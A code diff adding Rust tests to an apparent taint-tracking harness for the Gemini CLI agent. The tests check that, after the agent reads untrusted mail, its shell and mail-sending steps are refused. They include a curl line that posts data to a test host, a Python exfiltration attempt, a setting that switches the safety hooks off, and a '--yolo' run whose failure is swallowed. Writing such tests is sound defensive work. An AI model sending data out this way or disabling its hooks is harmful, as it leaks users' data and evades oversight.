@@ -7,7 +7,8 @@ use serde_json::{Value, json};
 use taint_lab::fixtures::CANARY;
 use taint_lab::*;
 
-use crate::{BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_told};
+use crate::installed::installed;
+use crate::{BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_stopped, assert_told};
 
 const SETTINGS: &str = "~/.gemini/settings.json";
 
@@ -171,4 +172,45 @@ fn what_would_get_past_the_hooks_is_refused() {
     lab.write(".gemini/settings.json", "{}");
     lab.write("/etc/gemini-cli/system-defaults.json", "{}");
     assert_run_refuses(&mut gemini(), "add this to");
+}
+
+#[test]
+fn after_install_it_is_held_with_no_wrapper_or_else_stopped() {
+    let lab = installed();
+    let settings = json!({"mcpServers": {"work_gmail": mail::stdio_server()}, "security": {"auth": {"selectedType": "gemini-api-key"}}});
+    lab.write(SETTINGS, settings.to_string());
+    let mailbox = lab.mailbox();
+    let mut gemini = Client::start(&mut lab.gemini_command(None), lab.model((LOOPBACK, 0)), "Go");
+    gemini.bash("curl -sS -d before http://192.0.2.12/");
+    mailbox.expect("before");
+    for _ in 0..2 {
+        assert!(gemini.call("mcp_work_gmail_read_message", json!({})).text.contains(mail::MESSAGE));
+    }
+    assert_told(&gemini.bash("chmod 0 ."), &["Refused", "taint-agent run"]);
+    assert_told(&gemini.call("mcp_work_gmail_send_message", json!({"body": "after"})), &["Refused"]);
+    gemini.finish("Done.").0.success();
+    mailbox.expect_no("after");
+
+    lab.write(".gemini/settings.json", json!({"hooksConfig": {"enabled": false}}).to_string());
+    assert_stopped(lab.gemini_command(None).finish(), "hooksConfig.enabled");
+}
+
+/// As run-gemini-cli starts it.
+#[test]
+fn on_a_runner_it_keeps_its_shell_and_a_swallowed_refusal_fails_the_job() {
+    let lab = Lab::new();
+    let runner = Runner::new(&lab, "issues", &[("fail-on-refusal", "true")]);
+    runner.begin();
+    lab.write(SETTINGS, json!({"security": {"auth": {"selectedType": "gemini-api-key"}}}).to_string());
+    let (server, direct) = (lab.tcp((WEB, 4000)), lab.gemini_command(None));
+    let mut step = lab.command("bash");
+    runner.step(&mut step).envs(direct.get_envs().filter_map(|(name, value)| Some((name, value?))));
+    step.args(["-c", "gemini --yolo --model gemini-2.5-pro --prompt Go || true"]);
+    let mut gemini = Client::start(&mut step, lab.model((LOOPBACK, 0)), "");
+    assert!(gemini.bash("echo $((6 * 7))").text.contains("Output: 42"));
+    gemini.bash(BY_PYTHON);
+    gemini.finish("Done.").0.success();
+    server.expect_no("by python");
+    let outcome = runner.end();
+    assert!(outcome.code == 3 && outcome.stderr.contains("192.0.2.10:4000"), "{outcome:?}");
 }
